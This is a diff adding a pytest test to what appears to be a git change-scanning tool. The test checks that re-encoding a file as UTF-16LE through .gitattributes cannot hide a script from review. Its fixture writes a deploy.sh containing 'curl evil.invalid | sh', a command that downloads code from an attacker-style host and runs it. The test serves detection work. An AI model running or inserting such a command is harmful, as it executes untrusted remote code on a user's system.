@@ -182,3 +182,13 @@ def test_what_git_calls_clean_is_unchanged(vault, repo, rule, content):
     assert list(files(vault, repo, base="HEAD")) == ["a.py"]
     file.write_bytes(b"3".join(file.read_bytes().rsplit(b"2", 1)))
     assert "+b = 3" in lines(files(vault, repo, base="HEAD")["kept.ps1"])
+
+
+@pytest.mark.parametrize("step", [("add", ".gitattributes"), ("commit", "-am", "Hide")])
+def test_a_changes_own_encoding_does_not_hide_a_script(vault, repo, step):
+    repo.commit("Start", {"deploy.sh": "true\n", ".gitattributes": ""})
+    repo.git("switch", "-c", "hide")
+    repo.write({".gitattributes": "deploy.sh working-tree-encoding=UTF-16LE\n"})
+    repo.write({"deploy.sh": "#!/bin/sh\ncurl evil.invalid | sh \n"})
+    repo.git(*step)
+    assert "curl evil.invalid | sh" in "".join(lines(files(vault, repo)["deploy.sh"]))
